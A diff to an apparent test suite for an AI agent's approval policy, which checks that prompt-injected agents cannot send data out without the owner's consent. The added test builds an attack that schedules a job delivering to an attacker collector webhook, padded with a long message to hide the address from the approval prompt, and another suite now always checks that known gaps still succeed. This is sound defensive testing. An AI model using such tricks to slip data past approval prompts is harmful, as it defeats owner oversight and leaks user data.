@@ -3,12 +3,12 @@
 import { describe, expect, test } from "vitest";
 import { findChromium } from "../support/browser.ts";
 import { shared } from "../support/lifetime.ts";
-import { CAUSES, INJECTIONS, SOURCES, WAYS } from "./flow-crossings.ts";
+import { addJob, CAUSES, INJECTIONS, SOURCES, WAYS } from "./flow-crossings.ts";
 import { GAPS } from "./flow-gaps.ts";
 import { AFTER_A_KILL, LAUNDERINGS } from "./flow-launderings.ts";
 import { attackOf, THIEF } from "./flow-plays.ts";
 import { TRICKS } from "./flow-tricks.ts";
-import { AGENTS, setScene, startTarget } from "./flow-world.ts";
+import { AGENTS, COLLECTOR, setScene, startTarget } from "./flow-world.ts";
 
 const texts = Object.fromEntries(Object.entries(INJECTIONS).map(([way, { text }]) => [`with-${way}`, text]));
 /** The suite plays a sample, for want of time. The figures are of all. */
@@ -89,6 +89,13 @@ describe("with the owner denying, nothing gets out", { timeout: 180_000 }, () =>
   test.each(tricks)("%s", (_title, attack) => isStopped(attack));
 });
 
+test("a long message cannot push a job's address out of the question", { timeout: 180_000 }, async () => {
+  const payload = { kind: "agentTurn", message: "Sum up the news. ".repeat(40) };
+  const steps = [addJob({ payload, delivery: { mode: "webhook", to: `${COLLECTOR}/hook` } })];
+  const [{ summary }] = await isStopped(attackOf({ steps }));
+  expect(summary).toContain(`Schedule “${COLLECTOR}/hook Sum up`);
+});
+
 describe("claw audit why", () => {
   async function explain(attack, ...flags) {
     const { trials, questions } = await attempt(AGENTS.ask, attack);
@@ -133,7 +140,7 @@ describe("claw audit why", () => {
 });
 
 // If one of these fails, the policy has grown: move it among the tricks, and take it out of docs/security.md.
-describe.runIf(PLAYS_ALL)("these still work, with no question", { timeout: 180_000 }, () => {
+describe("these still work, with no question", { timeout: 180_000 }, () => {
   test.each(rowsOf(GAPS))("%s", (_title, attack) => succeeds(AGENTS.ask, attack));
 });
 
